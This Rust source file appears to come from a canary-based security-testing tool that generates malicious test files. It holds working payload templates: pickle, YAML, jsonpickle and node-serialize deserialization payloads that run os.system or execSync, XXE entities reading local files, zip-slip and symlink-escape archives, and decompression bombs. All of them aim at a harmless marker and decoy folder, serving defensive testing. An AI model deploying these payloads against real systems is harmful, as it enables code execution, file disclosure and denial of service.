//! Flawed files, passed in whichever way the argument takes one.

use std::path::Path;

use data_encoding::{BASE64, HEXLOWER};
use toolcanary_contract::Role;
use toolcanary_sandbox::{DECOY_FOLDER, Decoy, DecoyKind};

use super::{Build, Shot, Site};
use crate::documents::{self, Format, Member, texts};

/// Follows the marker in the name of the member that stays where it should.
pub(crate) const INSIDE: &str = "-inside.txt";

pub(super) const LOADERS: &[Build] = &[
    |site| loading(site, Format::Pickle, &pickle(site)),
    |site| loading(site, Format::Yaml, &format!("!!python/object/apply:os.system [{}]", site.marker)),
    |site| loading(site, Format::Yaml, &format!("name: !!python/object/new:os.system [{}]", site.marker)),
    |site| bare(site, BASE64.encode(pickle(site).as_bytes())),
    |site| bare(site, HEXLOWER.encode(pickle(site).as_bytes())),
    |site| {
        loading(
            site,
            Format::Json,
            &format!(
                r#"{{"py/reduce": [{{"py/function": "os.system"}}, {{"py/tuple": ["{}"]}}]}}"#,
                site.marker
            ),
        )
    },
    |site| {
        loading(
            site,
            Format::Json,
            &format!(
                r#"{{"a": "_$$ND_FUNC$$_function(){{require('child_process').execSync('{}')}}()"}}"#,
                site.marker
            ),
        )
    },
];

pub(super) const ENTITIES: &[Build] = &[
    |site| external(site, Format::Xml, false),
    |site| external(site, Format::Svg, false),
    |site| external(site, Format::Docx, false),
    |site| external(site, Format::Xlsx, false),
    |site| external(site, Format::Xml, true),
];

pub(super) const ARCHIVES: &[Build] = &[
    |site| escaping(site, Format::Zip, &climbing()),
    |site| escaping(site, Format::Tar, &climbing()),
    |site| escaping(site, Format::TarGz, &climbing()),
    |site| escaping(site, Format::Zip, DECOY_FOLDER),
    |site| escaping(site, Format::Tar, DECOY_FOLDER),
    |site| escaping(site, Format::TarGz, DECOY_FOLDER),
    |site| escaping(site, Format::Zip, ".."),
    |site| through_link(site, Format::Tar),
    |site| through_link(site, Format::TarGz),
];

pub(super) const BOMBS: &[Build] = &[
    |site| bomb(site, Format::Zip),
    |site| bomb(site, Format::Gzip),
    |site| bomb(site, Format::TarGz),
    |site| {
        carry(site, Format::Xml, || Some(texts::xml(Format::Xml, &texts::swelling_doctype(), "&e;").into()))
            .filter(|_| site.formats.contains(&Format::Xml))
    },
    |site| {
        carry(site, Format::Yaml, || Some(texts::swelling_yaml().into()))
            .filter(|_| site.formats.contains(&Format::Yaml))
    },
];

/// The first half of a valid file.
pub(super) const DAMAGED: &[Build] = &[|site| {
    let format = *site.formats.first()?;
    carry(site, format, || format.valid().map(|bytes| bytes[..bytes.len() / 2].to_vec()))
}];

/// An argument that names no format may take any.
fn carry(site: &Site, format: Format, build: impl FnOnce() -> Option<Vec<u8>>) -> Option<Shot> {
    let is_wanted = site.formats.contains(&format);
    match site.role {
        _ if !is_wanted && !site.formats.is_empty() && site.role != Role::Text => None,
        Role::File | Role::Name if is_wanted || site.landing.is_some() => {
            let name = format!("{}.{}", site.marker, format.extension());
            let text = format!("{}{name}", site.benign_folder());
            let path = site
                .landing
                .map_or_else(|| site.working_folder.join(&text), |landing| landing.folder.join(name));
            Shot::new(text).with(documents::as_decoy(&path, &build()?))
        }
        // Some take a file only as a URL.
        Role::Url if is_wanted => Some(Shot::new(format.carried(&build()?, Role::DataUrl)?)),
        Role::Base64 | Role::DataUrl | Role::Document => {
            Some(Shot::new(format.carried(&build()?, site.role)?))
        }
        Role::Text if format.is_text() && format != Format::Svg => {
            Some(Shot::new(format.carried(&build()?, site.role)?))
        }
        _ => None,
    }
}

fn pickle(site: &Site) -> String {
    format!("cos\nsystem\n(V{}\ntR.", site.marker)
}

fn loading(site: &Site, format: Format, document: &str) -> Option<Shot> {
    carry(site, format, || Some(document.into()))?.with(site.marker_program())
}

/// A token or a saved state seldom says how it is encoded.
fn bare(site: &Site, text: String) -> Option<Shot> {
    Shot::new(text).with(site.marker_program()).filter(|_| !site.role.is_path())
}

fn external(site: &Site, format: Format, is_parameter: bool) -> Option<Shot> {
    let decoy = Decoy::new(Path::new(DECOY_FOLDER).join(format!("{}.txt", site.marker)), DecoyKind::File);
    let system = format!(r#"SYSTEM "file://{}""#, decoy.path.display());
    let (doctype, text) = match is_parameter {
        true => (format!("<!DOCTYPE root [<!ENTITY % p {system}>%p;]>"), "sample"),
        false => (format!("<!DOCTYPE root [<!ENTITY e {system}>]>"), "&e;"),
    };
    let build = || {
        if format.is_text() {
            Some(texts::xml(format, &doctype, text).into())
        } else {
            documents::with_doctype(format, &doctype, text)
        }
    };
    carry(site, format, build)?.with(decoy)
}

fn climbing() -> String {
    format!("{}{DECOY_FOLDER}", [".."; 16].join("/"))
}

fn escaping(site: &Site, format: Format, folder: &str) -> Option<Shot> {
    let (inside, outside) = (format!("{}{INSIDE}", site.marker), format!("{folder}/{}.txt", site.marker));
    carry(site, format, || documents::pack(format, &[Member::File(&inside), Member::File(&outside)]))
}

fn through_link(site: &Site, format: Format) -> Option<Shot> {
    let (inside, outside) = (format!("{}{INSIDE}", site.marker), format!("link/{}.txt", site.marker));
    let members =
        [Member::File(&inside), Member::Link { name: "link", target: DECOY_FOLDER }, Member::File(&outside)];
    carry(site, format, || documents::pack(format, &members))
}

/// It is large, and so goes only where it may well be unpacked.
fn bomb(site: &Site, format: Format) -> Option<Shot> {
    let may_unpack = site.formats.contains(&format)
        || site.formats.is_empty() && matches!(site.role, Role::Base64 | Role::DataUrl);
    carry(site, format, || may_unpack.then(|| documents::bomb(format))?)
}
